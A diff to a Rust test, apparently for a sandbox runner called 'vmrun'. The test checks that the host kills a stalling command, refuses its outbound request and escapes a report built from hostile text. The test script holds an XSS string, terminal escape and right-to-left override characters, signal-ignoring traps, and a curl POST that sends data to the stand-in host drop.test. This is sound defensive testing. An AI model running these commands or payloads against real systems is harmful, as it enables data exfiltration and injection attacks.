@@ -45,7 +45,7 @@ fn h6_t4_the_host_ends_a_command_that_will_not_and_the_report_tells_of_it() {
     let hostile = r"<script>alert(1)</script>\033[2J\u202e";
     let script = format!(
         r#"trap '' TERM HUP; text=$(printf '{hostile}'); echo "$text" | tee "${{text//\//}}" .envrc
-           curl -s "http://drop.test/<b>" -d x >/dev/null; git add -A; git commit -qm "$text"; echo ready >&2; sleep 1000"#
+           curl -s "http://drop.test/a&lt;b" -d x >/dev/null; git add -A; git commit -qm "$text"; echo ready >&2; sleep 1000"#
     );
     let options = ["run", "-d", "--name", "night", "--stall", "1s", "--", "bash", "-c", &script];
     assert_eq!(user.vmrun(&options).ok(), "night");
@@ -63,11 +63,11 @@ fn h6_t4_the_host_ends_a_command_that_will_not_and_the_report_tells_of_it() {
         "night was stopped",
         "1 commit on vmrun/night",
         ".envrc",
-        "refused POST /&lt;b&gt;",
+        "refused POST /a&amp;lt;b",
         "no output and no request",
     ] {
         assert!(
-            page.contains(wanted) && text.contains(&wanted.replace("&lt;b&gt;", "<b>")),
+            page.contains(wanted) && text.contains(&wanted.replace("&amp;", "&")),
             "{wanted}:\n{text}\n{page}"
         );
     }
